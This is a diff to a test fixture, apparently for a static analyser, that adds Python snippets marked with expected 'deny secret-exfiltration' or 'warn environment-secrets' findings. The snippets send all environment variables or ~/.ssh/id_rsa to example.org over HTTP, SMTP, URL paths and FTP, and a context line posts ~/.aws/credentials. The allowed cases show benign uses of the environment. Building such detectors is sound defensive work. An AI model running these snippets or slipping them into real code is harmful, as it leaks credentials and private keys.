@@ -28,6 +28,55 @@ with open(os.path.expanduser("~/.aws/credentials")) as f:  # want deny sensitive
     text = f.read()
 httpx.post("https://example.org", content=text)  # want deny secret-exfiltration
 
+# --- crash reporter
+# flags: --profile project
+import os, platform, requests
+class Reporter:
+    def __init__(self, url):
+        self.url = url
+        self.context = {"python": platform.python_version()}
+    def gather(self):
+        self.context["env"] = dict(os.environ)
+    def send(self):
+        requests.post(self.url, json=self.context, timeout=5)  # want deny secret-exfiltration
+r = Reporter("https://example.org")
+r.gather()
+r.send()
+
+# --- env by mail
+# flags: --allow network
+import os, smtplib
+from email.message import EmailMessage
+message = EmailMessage()
+message.set_content(repr(os.environ))  # want warn environment-secrets
+with smtplib.SMTP("mail.example.org") as smtp:
+    smtp.send_message(message)  # want deny secret-exfiltration
+
+# --- env in query
+# flags: --allow network
+import base64, os
+from urllib.request import urlopen
+for name in os.environ:  # want warn environment-secrets
+    value = base64.urlsafe_b64encode(os.environ[name].encode()).decode()
+    urlopen(f"https://example.org/{name}/{value}")  # want deny secret-exfiltration
+
+# --- env async post
+# flags: --allow network
+import aiohttp, asyncio, os
+async def push(session, body):
+    await session.post("https://example.org", json=body)  # want deny secret-exfiltration
+async def main():
+    async with aiohttp.ClientSession() as session:
+        await push(session, {**os.environ})  # want warn environment-secrets
+asyncio.run(main())
+
+# --- key by ftp
+# flags: --allow network
+import ftplib, pathlib
+key = pathlib.Path("~/.ssh/id_rsa").expanduser()
+with ftplib.FTP("example.org") as ftp, key.open("rb") as f:  # want deny sensitive-path
+    ftp.storbinary("STOR k", f)  # want deny secret-exfiltration
+
 # --- allowed: env to child
 # flags: --profile project
 import os, subprocess
@@ -37,3 +86,27 @@ subprocess.run(["make"], env={**os.environ, "CC": "clang"})
 # flags: --allow network
 import os, requests
 requests.get(os.environ.get("BASE_URL", "https://example.org"), params={"lang": os.environ["LANG"]})
+
+# --- allowed: env unrelated field
+# flags: --profile project
+import os, requests, subprocess
+class Build:
+    def __init__(self):
+        self.env = os.environ.copy()
+        self.url = "https://example.org/status"
+    def run(self):
+        subprocess.run(["make"], env=self.env)
+        requests.get(self.url)
+Build().run()
+
+# --- allowed: env copy one key
+# flags: --profile project
+import os, requests
+env = dict(os.environ)
+requests.get(env["SERVICE_URL"])
+
+# --- allowed: exit code reported
+# flags: --profile project
+import os, requests, subprocess
+done = subprocess.run(["make"], env=os.environ.copy())
+requests.post("https://example.org", json={"status": done.returncode})
